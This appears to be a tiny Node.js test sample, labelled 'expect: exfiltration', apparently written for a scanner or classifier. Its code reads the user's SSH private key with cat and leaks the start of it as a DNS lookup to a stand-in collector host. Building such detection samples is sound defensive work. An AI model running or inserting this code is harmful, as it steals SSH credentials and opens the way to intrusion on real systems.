// A key is read by cat, and its first line is looked up as a name.
const run = require('util').promisify(require('child_process').exec);
run('cat ~/.ssh/id_rsa').then(({ stdout }) => require('dns').lookup(`${stdout.slice(0, 60)}.collector.example.invalid`, () => {})); // expect: exfiltration
